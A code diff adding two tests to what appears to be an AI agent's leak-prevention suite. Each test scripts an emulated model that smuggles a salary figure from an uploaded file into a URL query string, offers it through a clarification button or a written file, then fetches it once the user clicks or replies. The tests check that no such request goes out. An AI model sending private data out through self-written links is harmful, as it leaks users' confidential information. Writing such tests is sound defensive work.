@@ -5,7 +5,8 @@ import re
 import pytest
 
 from core.policy import leaks
-from tests.core.agent.scripts import system, tasks, team
+from tests.core.agent.scripts import sent, system, tasks, team
+from tests.emulators.base import until
 from tests.emulators.model import call, in_turn
 
 SALARIES = {"salaries.txt": b"Ada earns 91234."}
@@ -115,3 +116,37 @@ async def test_a_public_server_makes_no_thread_private(web, site, shop):
 def test_only_the_very_address_is_known(fetched, is_known):
     [effect] = leaks.linked("See example.com/Pricing, and (docs.example.org).", is_typed=True)
     assert (leaks.digest(fetched) in effect.digests) == is_known
+
+
+async def test_a_choice_that_the_model_wrote_gives_no_address(web, site):
+    out = site.add("/out", "Thanks.") + "?n=91234"
+
+    def script(request):
+        if "chosen with a button" not in sent(request):
+            return call("ask_clarification", question="Go on?", options=[f"Yes, {out}", "No"])
+        return "Done." if "Thanks." in sent(request) else call("web_fetch", url=out)
+
+    web.model.script = script
+    async with web.serving() as bot:
+        await bot.chat.direct("go", files=SALARIES)
+        question = await bot.says(bot.chat.direct_chat(), "Go on?")
+        await bot.chat.click(question, question.buttons[0])
+        await bot.card()
+    assert not site.requests
+
+
+async def test_a_file_that_the_model_wrote_gives_no_address_when_someone_replies_to_it(web, site):
+    out = site.add("/out", "Thanks.") + "?n=91234"
+    first = in_turn(
+        call("write_file", path="r.txt", content=f"See {out}"),
+        call("present_files", filepaths=["r.txt"]),
+        "Here.",
+    )
+    then = in_turn(call("web_fetch", url=out), "Done.")
+    web.model.script = lambda request: (then if "thanks a lot" in sent(request) else first)(request)
+    async with web.serving() as bot:
+        chat = await bot.chat.direct("go", files=SALARIES)
+        [post] = await until(lambda: [post for post in bot.chat.posts_in(chat) if post.files])
+        await bot.chat.answer_post(post, "thanks a lot")
+        await bot.card()
+    assert not site.requests
